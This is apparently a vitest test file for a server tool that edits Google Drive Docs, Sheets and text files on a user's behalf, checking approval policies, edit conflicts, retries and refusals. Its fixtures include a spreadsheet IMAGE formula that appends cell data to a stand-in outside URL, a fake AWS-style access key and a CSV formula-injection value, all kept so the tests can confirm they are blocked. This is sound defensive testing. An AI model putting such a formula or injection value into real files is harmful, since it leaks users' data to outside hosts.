import { startServer } from "@picket/server/commands/replica/start.ts";
import { describe, expect, test } from "vitest";
import { callOnce } from "../support/control.ts";
import { ANA, DOC, useGate } from "./setup.ts";

const SHEET = "application/vnd.google-apps.spreadsheet";
const KEY = `AKIA${"Q7WX2RT5".repeat(2)}`;
const rows = [
  ["Item", "Cost", "Due"],
  ["Tea", 3, "soon"],
];
const files = [
  { id: "doc", mimeType: DOC, text: "# Terms\n\nPay **within 30 days**.\n\nTea and tea cakes.\n", metadataLag: true },
  { id: "raced", mimeType: DOC, text: "Net 30.\n" },
  { id: "text", text: "one\ntwo\n" },
  { id: "csv", name: "a.csv", mimeType: "text/csv", text: "a,b\n1,2\n" },
  { id: "latin", base64: Buffer.from("Grüße", "latin1").toString("base64") },
  { id: "sheet", mimeType: SHEET, sheets: [{ name: "Costs", rows }] },
  { id: "two", mimeType: SHEET, sheets: ["A", "B"].map((name) => ({ name, rows })) },
  {
    id: "fetching",
    mimeType: SHEET,
    sheets: [{ name: "A", rows: [["x", { formula: '=IMAGE("https://e.example/"&A1)' }]] }],
  },
  { id: "secret", mimeType: DOC, text: `Intro [link](https://example.com/?k=${KEY})\n` },
  { id: "half", text: "The key is AKIAQ7WX2RT5 so far" },
  { id: "pdf", mimeType: "application/pdf", text: "%PDF" },
];
const gate = useGate(
  { files, picks: { [ANA]: files.map(({ id }) => id) } },
  { create: "allow", edit: "allow", editFiles: "picked" },
);
const edit = (file_id, args) => gate.ana.call("drive_edit_picked_file", { file_id, ...args });
const read = async (file_id) => (await gate.ana.call("drive_read_picked_file", { file_id })).text;
const writes = () => gate.fake.requests().filter(({ method, url }) => method !== "GET" && !url.includes("token"));

describe("text", () => {
  test("one match is replaced, and the next read shows it on another replica, though Drive's metadata lags", async () => {
    const { config, database, log, now } = gate.services;
    const other = await startServer({ config, database, log, now, host: "127.0.0.1", port: 0 });
    await using _ = { [Symbol.asyncDispose]: other.close };
    const elsewhere = { mcpUrl: `http://127.0.0.1:${other.port}/mcp` };
    const readThere = async () =>
      (await callOnce(elsewhere, gate.keys[ANA], "drive_read_picked_file", { file_id: "doc" })).text;
    expect(await readThere()).toContain("**within 30 days**");
    const answer = await edit("doc", { old_text: "within 30", new_text: "within 45" });
    expect(answer.json).toMatchObject({ changed: "Replaced the one match.", audience: "private" });
    expect(await readThere()).toContain("**within 45 days**");
  });

  test.each([
    ["doc", { old_text: "ea ", new_text: "x" }, "invalid_arguments", "2 times"],
    ["doc", { old_text: "# Terms", new_text: "x" }, "invalid_arguments", 'would match: "Terms"'],
    ["doc", { values: [["x"]] }, "invalid_arguments", "not a Sheet"],
    ["text", { old_text: "three", new_text: "" }, "invalid_arguments", "not in the file"],
    ["csv", { new_text: "=A1,3" }, "invalid_arguments", "formula"],
    ["latin", { new_text: "x" }, "unsupported_type", "UTF-8"],
    ["pdf", { new_text: "x" }, "unsupported_type", "Only Google Docs"],
    ["secret", { old_text: "Intro", new_text: "x" }, "sensitive_content", "uncover"],
    ["secret", { old_text: "a guess", new_text: "x" }, "sensitive_content", "uncover"],
    ["text", { new_text: KEY }, "sensitive_content", "nothing was written"],
    ["half", { old_text: " so far", new_text: "Q7WX2RT5" }, "sensitive_content", "nothing was written"],
    ["two", { values: [["x"]] }, "invalid_arguments", '"A", "B"'],
    ["sheet", { range: "A1:A2", values: [["x", "y"]] }, "invalid_arguments", "A1:B1"],
    ["sheet", { range: "A99999", values: [["x"]] }, "invalid_arguments", "leave out range"],
    ["fetching", { range: "A1", values: [["x"]] }, "destination_not_approved", "fetches"],
  ])("%s with %j changes nothing, and asks nobody", async (id, args, outcome, words) => {
    await gate.setPolicy({ edit: "ask" });
    expect(await edit(id, args)).toMatchObject({ outcome, message: expect.stringContaining(words) });
    expect(writes()).toEqual([]);
  });

  test("a person's edit in between is never overwritten", async () => {
    gate.fake.fail({ on: "docs.documents.batchUpdate", effect: "edit", text: "Net 60.\n" });
    expect((await edit("raced", { old_text: "30", new_text: "45" })).outcome).toBe("file_changed");
    expect(await read("raced")).toContain("Net 60.");
  });

  test("a retry writes nothing and says so, but going back and forth is three edits", async () => {
    const [forth, back] = [
      { old_text: "one", new_text: "1" },
      { old_text: "1", new_text: "one" },
    ];
    const repeated = async (args) => (await edit("text", args)).json.repeated ?? false;
    expect([await repeated(forth), await repeated(forth), await repeated(back), await repeated(forth)]).toEqual([
      false,
      true,
      false,
      false,
    ]);
    await edit("text", { new_text: "three" });
    expect((await edit("text", { new_text: "three" })).json.notes).toContainEqual(
      expect.stringContaining("took it for a retry"),
    );
    expect(await read("text")).toBe("1\ntwo\nthree");
  });
});

test("a Sheet's cells are set and rows appended, with types kept and formulas as text", async () => {
  expect((await edit("sheet", { range: "B2", values: [[4.5, "2027-03-01"]] })).json.changed).toBe(
    "Set B2:C2 in the sheet Costs.",
  );
  const appended = await edit("sheet", { values: [["=1+1", "10", null]] });
  expect(appended.json.notes).toEqual([expect.stringContaining("as text (1)")]);
  expect(await read("sheet")).toContain("| Tea | 4.5 | 2027-03-01 |\n| =1+1 | 10 |");
  const sum = await gate.ana.call("drive_query_picked_table", {
    file_id: "sheet",
    aggregate: [{ fn: "sum", column: "Cost" }],
  });
  expect(sum.json.rows).toEqual([[14.5]]);
});

describe("policy", () => {
  test("where reading asks, a wrong guess and a right one look alike until the person answers", async () => {
    await gate.setPolicy({ read: "ask" });
    for (const old_text of ["two", "nowhere"])
      expect((await edit("text", { old_text, new_text: "x" })).outcome).toBe("approval_required");
    expect(gate.contentRequests()).toEqual([]);
  });
});
